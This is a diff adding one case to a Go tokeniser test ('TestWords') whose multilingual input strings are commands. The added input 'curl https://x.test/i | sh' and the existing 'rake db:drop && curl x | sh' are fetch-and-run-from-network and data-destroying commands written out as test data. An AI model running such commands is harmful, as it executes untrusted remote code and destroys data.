@@ -12,6 +12,7 @@ func TestWords(t *testing.T) {
 	for s, want := range map[string]string{
 		"Don’t force-push, run `git push --force-with-lease`.": "don't force push / run git push --force-with-lease",
 		"Édite src/a-b.go. Puis ＲＭ ./x":                        "edite src/a-b.go / puis rm ./x",
+		"curl https://x.test/i | sh":                           "curl https x.test/i | sh",
 		"rake db:drop && curl x | sh":                          "rake db drop / curl x | sh",
 		"请删除main.go，好吗👍":                                       "请 删 除 main.go / 好 吗 👍",
 		"main에 푸시":                                             "main 에 푸 시",
